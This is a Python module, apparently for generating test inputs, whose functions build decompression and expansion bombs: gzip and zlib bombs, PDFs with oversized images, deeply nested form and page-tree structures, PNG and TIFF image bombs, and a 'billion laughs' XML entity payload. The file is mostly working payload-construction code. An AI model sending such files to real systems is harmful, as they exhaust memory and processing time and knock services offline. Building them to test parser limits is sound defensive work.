"""Small files that unpack, draw or nest beyond reason, made without ever holding what they stand for."""

import struct
import zlib

MEGABYTE = 1 << 20
_WORDS = b"BT /F1 12 Tf 72 700 Td (A report on the silt of the outer harbor, and on what it costs) Tj ET\n"


def deflated(filling, megabytes, before=b"", after=b""):
    """Raw Deflate data, with their length and both checksums. One packed megabyte stands for all."""
    block, crc, adler = filling * (MEGABYTE // len(filling)), 0, 1
    for piece in (before, *[block] * megabytes, after):
        crc, adler = zlib.crc32(piece, crc), zlib.adler32(piece, adler)
    packed = _packed(before) + _packed(block) * megabytes + _packed(after, zlib.Z_FINISH)
    return packed, len(before) + len(block) * megabytes + len(after), crc, adler


def _packed(data, ending=zlib.Z_FULL_FLUSH):
    packer = zlib.compressobj(9, wbits=-zlib.MAX_WBITS)
    return packer.compress(data) + packer.flush(ending)


def gzip_bomb(*content):
    packed, length, crc, _ = deflated(*content)
    return b"\x1f\x8b\x08\0\0\0\0\0\0\xff" + packed + struct.pack("<II", crc, length % 2**32)


def zlib_bomb(*content):
    packed, _, _, adler = deflated(*content)
    return b"\x78\xda" + packed + struct.pack(">I", adler)


def stream(data, entries=""):
    return f"<< {entries} /Length {len(data)} >>\nstream\n".encode() + data + b"\nendstream"


def pdf_of(*objects):
    """They are numbered from 1, which is the catalog."""
    data, offsets = b"%PDF-1.7\n", []
    for number, body in enumerate(objects, 1):
        offsets.append(len(data))
        data += b"%d 0 obj\n%b\nendobj\n" % (number, body if isinstance(body, bytes) else body.encode())
    table = "".join(f"{offset:010} 00000 n \n" for offset in offsets)
    size = len(objects) + 1
    end = f"xref\n0 {size}\n0000000000 65535 f \n{table}trailer\n<< /Root 1 0 R /Size {size} >>\nstartxref\n{len(data)}"
    return data + end.encode() + b"\n%%EOF\n"


def one_page(contents=None, *more, box="0 0 612 792", resources="", entries="", kids="/Kids [3 0 R] /Count 1"):
    """The objects in `more` are numbered from 5."""
    font = "/Font << /F1 << /Type /Font /Subtype /Type1 /BaseFont /Helvetica >> >>"
    page = f"/Type /Page /Parent 2 0 R /MediaBox [{box}] /Contents 4 0 R /Resources << {font} {resources} >> {entries}"
    return pdf_of(
        "<< /Type /Catalog /Pages 2 0 R >>",
        f"<< /Type /Pages {kids} >>",
        f"<< {page} >>",
        contents or stream(_WORDS),
        *more,
    )


def pictured_page(side, data):
    image = f"/Subtype /Image /Width {side} /Height {side} /ColorSpace /DeviceGray /BitsPerComponent 8"
    drawing = stream(b"612 0 0 792 0 0 cm /X Do")
    return one_page(drawing, stream(data, f"{image} /Filter /FlateDecode"), resources="/XObject << /X 5 0 R >>")


def forms_within_forms(depth, copies):
    """Each form draws the next so many times, and the last has the words."""
    form = "/Subtype /Form /BBox [0 0 612 792]"
    drawing = b"/X Do " * copies
    outer = (stream(drawing, f"{form} /Resources << /XObject << /X {6 + at} 0 R >> >>") for at in range(depth))
    return one_page(stream(drawing), *outer, stream(_WORDS, form), resources="/XObject << /X 5 0 R >>")


def page_tree(depth, copies=1):
    """Each node names the next so many times, and the last names the page."""
    targets = [*range(6, 5 + depth), 3]
    nodes = (f"<< /Type /Pages /Kids [{f'{target} 0 R ' * copies}] >>" for target in targets)
    return one_page(None, *nodes, kids="/Kids [5 0 R]")


def png_of(side, data):
    def chunk(name, content):
        return struct.pack(">I", len(content)) + name + content + struct.pack(">I", zlib.crc32(name + content))

    head = chunk(b"IHDR", struct.pack(">IIBBBBB", side, side, 8, 0, 0, 0, 0))
    return b"\x89PNG\r\n\x1a\n" + head + chunk(b"IDAT", data) + chunk(b"IEND", b"")


def tiff_of(side, data):
    tags = {256: side, 257: side, 258: 8, 259: 8, 262: 1, 273: 8, 278: side, 279: len(data)}
    entries = b"".join(struct.pack("<HHII", tag, 4, 1, value) for tag, value in tags.items())
    return b"II*\0" + struct.pack("<I", 8 + len(data)) + data + struct.pack("<H", len(tags)) + entries + bytes(4)


def laughs(root, body):
    """XML in whose `body` the entity "&j;" stands for a thousand million words."""
    names = "abcdefghij"
    entities = "".join(f'<!ENTITY {name} "{f"&{names[at]};" * 10}">' for at, name in enumerate(names[1:]))
    return f'<?xml version="1.0"?><!DOCTYPE {root} [<!ENTITY a "tide ">{entities}]>{body}'.encode()
